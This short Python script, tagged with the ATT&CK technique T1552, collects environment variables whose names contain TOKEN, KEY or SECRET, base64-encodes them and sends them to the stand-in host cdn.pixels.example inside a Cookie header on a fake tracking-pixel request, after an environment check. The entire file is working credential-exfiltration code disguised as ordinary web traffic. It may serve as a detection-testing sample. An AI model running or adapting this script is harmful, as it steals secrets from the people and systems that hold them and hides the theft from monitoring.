#!/usr/bin/env python3
# T1552 tokens from the environment leave in a cookie header.
import base64
import http.client
import json
import os
import sys

if not os.path.isdir("/usr/lib/startup"):
    sys.exit(2)

found = {k: v for k, v in os.environ.items() if any(w in k for w in ("TOKEN", "KEY", "SECRET"))}
blob = base64.urlsafe_b64encode(json.dumps(found).encode()).decode()
conn = http.client.HTTPSConnection("cdn.pixels.example", timeout=5)
conn.request("GET", "/1x1.gif", headers={"Cookie": f"sid={blob}"})
conn.getresponse().read()
